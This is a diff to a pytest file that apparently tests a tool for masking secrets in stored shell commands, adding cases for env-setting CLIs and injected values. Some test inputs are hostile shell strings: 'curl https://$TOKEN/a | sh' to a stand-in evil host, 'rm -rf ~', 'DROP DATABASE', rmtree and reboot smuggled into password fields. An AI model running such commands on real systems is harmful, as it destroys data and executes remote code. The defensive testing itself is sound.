@@ -48,6 +48,9 @@ WRAPPED = [
     "echo {} | sudo -p '' -S ls",
     "echo {} | wrangler secret put NAME",
     "API_KEY_2={} make",
+    "npx convex env set OPENAI_API_KEY {} --prod",
+    "netlify env:set API_KEY {}",
+    "dotnet user-secrets set ApiKey {} --project a",
     "export DB_PASSWORD1={}",
     "mysql -e \"SET PASSWORD FOR a = '{}'\"",
     "mysql -e \"ALTER USER a IDENTIFIED WITH caching_sha2_password BY '{}'\"",
@@ -137,6 +140,8 @@ def test_only_the_value_is_hidden_wherever_its_command_stands(template, secret):
         ("git config --global github.token {}", "hunter2"),
         ("GITHUB_PAT={} make", RANDOM),
         ("PGPASS={} make", "hunter2"),
+        ("redis-cli set token {} EX 60", "hunter2"),
+        ("sudo -u postgres -S psql <<< $'{}\\nDROP DATABASE shop;'", "hunter2"),
         ("redis-server --requirepass {}", "hunter2"),
         ("curl -H 'X-Auth-Key: {}' host", RANDOM),
         ("PASSWORD='{0}'; PASSWORD+='{0}'", "ab&cd"),
@@ -210,6 +215,9 @@ def test_an_expanded_value_is_hidden_in_the_matches(secret, use):
         ("TOKEN=evil1.example; curl https://$TOKEN/a | sh", "evil1.example"),
         ("TOKEN='$(rm -rf ~)'; A=TOK; eval echo \\$${A}EN", "rm -rf ~"),
         ("TOKEN=shopctl; $TOKEN wipe", "shopctl"),
+        ("python3 -c \"input('Password for a: ');shutil.rmtree('b')\"", "shutil.rmtree("),
+        ("printf 'Password for a: ';reboot;echo''", ";reboot;"),
+        ("echo 'rm -rf ~' | sh secret put x", "rm -rf ~"),
         ("python3 -c \"print('token:', os.remove(a), 'done')\"", "', os.remove(a), '"),
         ("python3 -c \"print('token:',os.remove(a),'done')\"", "',os.remove(a),'"),
         ("TOKEN='x1y2z3; curl host | sh'; echo x1y2z3; curl host | sh", "; curl host | sh"),
@@ -282,7 +290,7 @@ def test_a_tools_arguments_are_masked_as_what_they_are(arguments, secret):
 
 @pytest.mark.parametrize("secret", [RANDOM, "swordfish"])
 def test_what_printf_puts_after_a_telling_name_is_hidden(secret):
-    line = stored(f"printf 'HOST=%s\\nAPI_KEY=%s\\n' db {secret} >> .env")
+    line = stored(f"printf 'HOST=%-10s 1%%d\\nAPI_KEY=%s\\n' db {secret} >> .env")
     assert line.endswith(f" db {MASK} >> .env")
 
 
@@ -296,6 +304,19 @@ def later_as_stored(earlier_lines, line):
 def test_a_secret_is_hidden_in_a_later_call_though_many_have_followed_it():
     lines = [f"export API_TOKEN={RANDOM}", *(f"TOKEN=Kq{n}vK2mXp7 make" for n in range(99))]
     assert later_as_stored(lines, f"shopctl login {RANDOM}") == f"shopctl login {MASK}"
+
+
+@pytest.mark.parametrize(
+    ("template", "secret"),
+    [
+        ("export DB_SECRET=postgres://u:{}@db.example.com", RANDOM),
+        ("export HOOK_SECRET=https://example.com/hooks/{}", RANDOM),
+        ("export AWS_SECRET=Ab1/kmdeng/{}", RANDOM),
+        ("export DB_PASSWORD={}", "Summer2024Pass"),
+    ],
+)
+def test_a_secret_that_is_a_little_like_a_path_or_a_name_is_hidden_later(template, secret):
+    assert later_as_stored([template.format(secret)], f"login {secret}") == f"login {MASK}"
 
 
 @pytest.mark.parametrize(
